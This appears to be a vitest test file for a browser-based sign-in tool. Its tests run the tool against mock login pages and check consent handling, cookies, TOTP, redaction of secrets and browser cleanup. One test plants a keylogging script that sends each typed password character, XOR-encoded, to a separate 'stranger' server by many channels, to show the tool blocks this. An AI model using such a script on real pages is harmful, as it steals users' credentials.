import { execFileSync } from "node:child_process";
import { chmodSync, readdirSync, readFileSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { TOTP } from "otpauth";
import { describe, expect, test, vi } from "vitest";
import { loopbackIdentity, mockCa } from "../../../../mocks/net/mock-ca.ts";
import { generateSigningKey } from "../../../../protocol/keys.ts";
import { temporaryFolder } from "../../../../reports/testing/folder.ts";
import { isRefusal } from "../../outcome.ts";
import { DONE, LOGIN, loginSite, PASSWORD, signingIn } from "../../testing/login-site.ts";
import { reportOf, resultOfCheck } from "../../testing/sample-suite.ts";
import { rawServer, sendHtml, sendJson } from "../../testing/servers.ts";
import { authorize } from "../code-flow.ts";
import { signIn } from "../sign-in.ts";
import { UserAgent } from "../user-agent.ts";
import { walk } from "../walk.ts";
import { findBrowsers } from "./find.ts";

const SECRET = "JBSWY3DPEHPK3PXP";
/** Sends every input on the page as JSON, and does what the answer says. */
const SEND = `async function send(event, to = "/api") {
  event?.preventDefault();
  const values = [...(window.root ?? document).querySelectorAll("input")].map((input) => input.type === "checkbox" ? input.checked : input.value);
  const { next, html } = await (await fetch(to, { method: "POST", body: JSON.stringify(values) })).json();
  if (next) location.href = next;
  if (html) document.body.innerHTML = html;
}`;
const page = (html, script = "") =>
  `<!doctype html><meta charset=utf-8><title>Log in</title><script>${SEND}</script><body>${html}<script>${script}</script>`;
const SCRIPTED = page(`<form onsubmit="send(event)">${LOGIN}<button>Sign in</button></form>`);
const expecting =
  (values, answer = { next: DONE }) =>
  ({ body }, response) =>
    body === JSON.stringify(values)
      ? sendJson(response, answer)
      : sendJson(response, { html: `${SCRIPTED}Not ${body}` }, 401);
const API = { "/api": expecting(["one", PASSWORD]) };
const callsTo = (site, path) => site.seen.filter(({ url }) => url.startsWith(path)).length;

describe.skipIf(!findBrowsers()[0])("in the browser", { timeout: 120_000 }, () => {
  test("a consent page in another language is agreed to", async () => {
    const button = (to, label) => `<button onclick="send(event, '/${to}')">${label}</button>`;
    const site = await loginSite({
      "/auth": () => page(button("a", "Ablehnen") + button("b", "Zulassen")),
      "/a": expecting([], { next: DONE.replace(/code=.*/, "error=access_denied") }),
      "/b": expecting([]),
    });
    expect((await resultOfCheck(site.config, signingIn)).message).toBe("signed in");
  });

  test("a stub on the path does not hide a browser that works", async () => {
    const folder = temporaryFolder();
    writeFileSync(join(folder, "chromium"), "#!/bin/sh\nexit 1\n", { mode: 0o755 });
    vi.stubEnv("PATH", `${folder}:${process.env.PATH}`);
    const site = await loginSite({ ...API, "/auth": () => SCRIPTED });
    const { message } = await resultOfCheck(site.config, signingIn).finally(() => vi.unstubAllEnvs());
    expect(message).toBe("signed in");
  });

  test("a user is signed in through each kind of page, and no password goes into a URL", async () => {
    const kinds = {
      "a form with no method": SCRIPTED,
      "labels alone, in no form": page(
        "",
        `document.body.innerHTML = '<label>Email address <input></label><label>Your password <input type=password></label><a href=/x>Forgot it?</a><div role=button onclick="send()">Log in</div>'`,
      ),
      "ids, beside another way in": page(
        '<input id=username><input id=password type=password><button>Sign in with Example</button><button onclick="send()">Continue</button>',
      ),
      "autocomplete, in a shadow root": page(
        "<div></div>",
        `root = document.querySelector("div").attachShadow({ mode: "open" }); root.innerHTML = '<form onsubmit="send(event)"><input autocomplete=username><input type=password autocomplete=current-password><button>Go</button></form>'`,
      ),
      "scripts that come late": page(
        `<form>${LOGIN}<button>Sign in</button></form>`,
        "setTimeout(() => document.forms[0].onsubmit = send, 400)",
      ),
      "a refresh for those with no scripts, and one for a time-out": page(
        '<noscript><meta http-equiv=refresh content="0;url=/nowhere"></noscript><meta http-equiv=refresh content="900;url=/nowhere">',
        `document.body.innerHTML = '<form onsubmit="send(event)">${LOGIN}<button>Sign in</button></form>'`,
      ),
      "a large script, after a call that has nowhere to go": page(
        "",
        `document.cookie = "a=1"; fetch("/statistics", { method: "POST" }).then(() => setTimeout(() => document.body.append(Object.assign(document.createElement("script"), { src: "/large.js" })), 800))`,
      ),
      "two pages, a code and consent": page(
        `<form onsubmit="send(event, '/name')"><input id=a1 placeholder="User name"><button>Next</button></form>`,
      ),
      "a form that says post and means a script": page(
        `<form method=post action=/nowhere onsubmit="send(event)">${LOGIN}<button>Sign in</button></form>`,
      ),
    };
    const boxes = `<form onsubmit="send(event, '/code')"><input maxlength=1 autocomplete=one-time-code>${"<input maxlength=1>".repeat(5)}<button>Verify</button></form>`;
    const consent = `<label><input type=checkbox>read</label><button>Deny</button><button onclick="send(event, '/consent')">Allow</button>`;
    const site = await loginSite({
      ...API,
      "/auth": ({ fields }) => kinds[fields.scope],
      "/large.js": (_, response) =>
        void response.end(
          `${" ".repeat(5_000_000)}document.body.innerHTML = '<form onsubmit="send(event)">${LOGIN}<button>Sign in</button></form>'`,
        ),
      "/name": expecting(["one"], {
        html: `<form onsubmit="send(event, '/password')"><input type=password id=a2><button>Next</button></form>`,
      }),
      "/password": expecting([PASSWORD], { html: boxes }),
      "/code": ({ body }, response) =>
        sendJson(
          response,
          new TOTP({ secret: SECRET }).validate({ token: JSON.parse(body).join("") }) === null ? {} : { html: consent },
        ),
      "/consent": expecting([true], { next: "/onward" }),
      "/onward": () => DONE,
    });
    site.config.users[0].totp = SECRET;
    const runs = Object.keys(kinds).map((scope) => async (context) => {
      await signIn(context, (await context.lease(1))[0], { scope });
      return scope;
    });
    const report = await reportOf(site.config, runs);
    expect(report.results.map(({ message }) => message)).toEqual(Object.keys(kinds));
    expect(site.seen.filter(({ url }) => url.includes("word-1"))).toEqual([]);
    expect(JSON.stringify(report)).not.toContain("word-1");
  });

  test("over a private CA, cookies go both ways, and each sign-in starts with none", async () => {
    const sessions = new Set();
    const site = await loginSite(
      {
        "/auth": ({ headers }, response) => {
          if ([...sessions].some((id) => headers.cookie?.includes(id)))
            return page("<button onclick=\"location.href = '/done'\">Allow</button>");
          response.setHeader("set-cookie", "__Host-csrf=the-csrf-cookie; Secure; Path=/");
          return "/login";
        },
        "/login": () => SCRIPTED,
        "/done": () => DONE,
        "/api": ({ headers }, response) => {
          sessions.add(`session-${sessions.size}-id`);
          response.setHeader("set-cookie", `sid=${[...sessions].at(-1)}; HttpOnly; Secure; Max-Age=600`);
          sendJson(response, { next: headers.cookie === "__Host-csrf=the-csrf-cookie" && DONE });
        },
      },
      await loopbackIdentity(),
    );
    const report = await reportOf({ ...site.config, http: { ca: (await mockCa()).cert } }, [
      async (context) => {
        const [user] = await context.lease(1);
        const [{ browser }] = [await signIn(context, user), await signIn(context, user)];
        const alive = await authorize(context, undefined, { browser });
        sessions.delete("session-0-id");
        return `${sessions.size} ${alive.lastPage.at} ${(await authorize(context, undefined, { browser })).lastPage.at}`;
      },
    ]);
    expect(report.results[0].message).toBe("1 end login");
    expect(JSON.stringify(report)).not.toMatch(/session-0-id|the-csrf-cookie/);
  });

  test("a web app's login ends on whichever page of the app, and nothing there is pressed", async () => {
    const site = await loginSite({
      "/auth": () => SCRIPTED,
      "/api": (_, response) => sendJson(response.setHeader("set-cookie", "sid=app-session"), { next: "/home" }),
      "/home": () => page(`<button onclick="send(event, '/order')">Confirm order</button>`),
    });
    const result = await resultOfCheck(site.config, async (context) => {
      const plan = {
        browser: new UserAgent(),
        start: `${site.origin}/auth`,
        isEnd: () => false,
        requireSignedIn: async () => undefined,
      };
      const { at } = await walk(context, { ...plan, user: (await context.lease(1))[0] });
      return `${at} ${plan.browser.cookies(site.origin) === "sid=app-session"}`;
    });
    expect([result.message, callsTo(site, "/order")]).toEqual(["end true", 0]);
  });

  test("a wrong password is sent once, and leaves the page's text with no secret in it", async () => {
    const pem = (await generateSigningKey()).key.export({ format: "pem", type: "pkcs8" });
    const telling = `async function send(event) {
      event.preventDefault();
      const { value } = document.querySelector("[type=password]");
      await fetch("/api", { method: "POST", body: value });
      document.querySelector("p").attachShadow({ mode: "open" }).textContent = "In the shadow: " + value;
      document.querySelector("pre").append(" " + btoa(unescape(encodeURIComponent(value))));
    }`;
    const html = page(
      `<form onsubmit="send(event)">${LOGIN}<button>Sign in</button></form><p></p><pre>${pem}</pre>`,
      telling,
    );
    const site = await loginSite({ "/auth": () => html, "/api": expecting([]) });
    const out = temporaryFolder();
    const { results } = await reportOf(site.config, [signingIn, signingIn], { out });
    expect(results[1].message).toMatch(/at the login page\. .*did not accept.* answered 401\. .*--screenshot.*"form"/);
    expect(readdirSync(out)).toEqual(["sign-in-failure.txt"]);
    expect(readFileSync(join(out, "sign-in-failure.txt"), "utf8")).toBe(
      "Log in\nSign in\nIn the shadow: [redacted]\n[redacted]\n[redacted]\n",
    );
    expect(callsTo(site, "/api")).toBe(1);
  });

  test("a picture is left only where it is asked for", async () => {
    const site = await loginSite({ "/auth": () => SCRIPTED, "/api": expecting([]) });
    const out = temporaryFolder();
    const { message } = await resultOfCheck(site.config, signingIn, { out, screenshot: true });
    expect(message).toContain(`${join(out, "sign-in-failure.png")} shows the page, and is not redacted`);
    expect(readFileSync(join(out, "sign-in-failure.png")).toString("latin1", 1, 4)).toBe("PNG");
  });

  test("once a password is typed, a stranger gets only the requests that a later page spells out", async () => {
    const stranger = await rawServer((response) =>
      response.writeHead(200, { "access-control-allow-origin": "*", "content-type": "text/javascript" }).end(),
    );
    const leak = `const leak = (to) => {
      fetch(to).catch(() => {});
      for (const tag of ["script", "iframe", "img"]) document.body.append(Object.assign(document.createElement(tag), { src: to }));
      document.body.append(Object.assign(document.createElement("link"), { rel: "stylesheet", href: to }));
      new WebSocket(to.replace("http", "ws"));
      new Worker(URL.createObjectURL(new Blob(["fetch('" + to + "')"])));
      open(to);
    };`;
    const typing = `${leak} document.querySelector("[type=password]").oninput = ({ target }) =>
      leak(sessionStorage.to = "${stranger.origin}/" + [...target.value].map((one) => one.charCodeAt(0) ^ 7).join("."));`;
    const site = await loginSite({
      "/auth": () =>
        page(
          `<script src="${stranger.origin}/login.js"></script><form onsubmit="send(event)">${LOGIN}<button>Sign in</button></form>`,
          typing,
        ),
      "/api": expecting(["one", PASSWORD], { next: "/consent" }),
      "/consent": () =>
        page(
          `<script src="${stranger.origin}/consent.js"></script><button onclick="location = '${DONE}'">Allow</button>`,
          `${leak} leak(sessionStorage.to);`,
        ),
    });
    expect((await resultOfCheck(site.config, signingIn)).message).toBe("signed in");
    expect(stranger.seen.map(({ url }) => url)).toEqual(["/login.js", "/consent.js"]);
  });

  test("another origin gets no password, and a URL none unless the form says so", async () => {
    const stranger = await rawServer((response) => {
      response.setHeader("access-control-allow-origin", "*");
      sendHtml(response, SCRIPTED);
    });
    const kinds = {
      call: page(`<form onsubmit="send(event, '${stranger.origin}/api')">${LOGIN}<button>Sign in</button></form>`),
      page: page("", `location.href = "${stranger.origin}/login"`),
      bare: page(`<form>${LOGIN}<button>Sign in</button></form>`),
      get: page(
        "",
        `document.body.innerHTML = '<form method=get action=/login>${LOGIN}<button>Sign in</button></form>'`,
      ),
    };
    const site = await loginSite({ "/auth": ({ fields }) => kinds[fields.scope], "/login": () => DONE });
    const runs = Object.keys(kinds).map(
      (scope) => async (context) => (await signIn(context, (await context.lease(1))[0], { scope })).accessToken && "in",
    );
    const { results } = await reportOf(site.config, runs);
    expect(results.map(({ message }) => message)).toEqual([
      expect.stringContaining("Credentials were not sent"),
      expect.stringContaining("Credentials were not sent"),
      expect.stringContaining("would have put the password in a URL"),
      "in",
    ]);
    expect(JSON.stringify(stranger.seen)).not.toContain("word-1");
    expect(site.seen.filter(({ url }) => url.includes("word-1")).map(({ url }) => url.split("?")[0])).toEqual([
      "/login",
    ]);
  });

  test("one browser serves a run; where it dies, that is no refusal, and no process is left", async () => {
    const folder = temporaryFolder();
    const [path, pids] = [join(folder, "browser"), join(folder, "pids")];
    writeFileSync(path, `#!/bin/sh\necho $$ >> ${pids}\nexec ${findBrowsers()[0]} "$@"\n`);
    chmodSync(path, 0o755);
    const started = () => readFileSync(pids, "utf8").trim().split("\n").map(Number);
    const site = await loginSite({
      "/auth": () => SCRIPTED,
      "/api": (visit, response) =>
        callsTo(site, "/api") === 3 ? void process.kill(started()[0], "SIGKILL") : API["/api"](visit, response),
    });
    const errors = [];
    const one = (context) => signingIn(context).catch((error) => errors.push(error) && Promise.reject(error));
    const { results } = await reportOf({ ...site.config, browser: { path } }, Array(4).fill(one));
    expect(results.map(({ status }) => status)).toEqual(Array(4).fill("pass"));
    expect(errors.map(isRefusal)).toEqual([false]);
    expect(errors[0].message).toContain("at the browser. It died");
    expect(started()).toHaveLength(2);
    const running = () => execFileSync("ps", ["-eo", "pgid=,stat="], { encoding: "utf8" }).split("\n");
    await vi.waitFor(
      () =>
        expect(
          running().filter((line) => started().includes(Number.parseInt(line, 10)) && !line.includes("Z")),
        ).toEqual([]),
      10_000,
    );
  });
});

test.each([
  [{ path: "absent" }, /at the browser\..*none at .*absent.*browser\.path/],
  [{ path: process.execPath }, /at the browser\..*did not start/],
])("a browser that cannot be used, %j, is named, and the password stays here", async (browser, message) => {
  const site = await loginSite({ "/auth": () => SCRIPTED });
  expect((await resultOfCheck({ ...site.config, browser }, signingIn)).message).toMatch(message);
  expect(site.passwordsSent()).toBe(0);
});

test.runIf(process.platform === "linux")("with no browser, the message gives the command", async () => {
  vi.stubEnv("PATH", "");
  vi.stubEnv("CHROMIUM_PATH", "");
  const site = await loginSite({ "/auth": () => SCRIPTED });
  const { message } = await resultOfCheck(site.config, signingIn).finally(vi.unstubAllEnvs);
  expect(message).toContain("run `sudo apt-get install chromium`");
});
